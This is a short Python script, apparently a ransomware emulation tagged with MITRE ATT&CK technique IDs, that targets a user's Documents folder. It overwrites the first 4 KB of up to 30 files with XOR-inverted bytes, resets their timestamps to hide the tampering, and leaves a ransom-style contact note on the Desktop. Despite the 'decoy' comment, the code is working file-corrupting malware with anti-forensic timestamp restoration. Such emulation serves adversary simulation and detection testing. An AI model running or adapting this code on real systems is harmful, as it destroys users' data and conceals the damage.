#!/usr/bin/python3
# Imitates a quiet locker: inverts the start of each decoy document, keeps its name and times, and leaves a contact.
# T1083 T1486 T1070.006
import os
import pathlib

for path in [path for path in pathlib.Path("/home/alex/Documents").rglob("*") if path.is_file()][:30]:
    before = path.stat()
    with path.open("r+b") as file:
        start = file.read(4096)
        file.seek(0)
        file.write(bytes(byte ^ 255 for byte in start))
    os.utime(path, (before.st_atime, before.st_mtime))
pathlib.Path("/home/alex/Desktop/contact.txt").write_text("We can help with your documents: desk@restore.test\n")
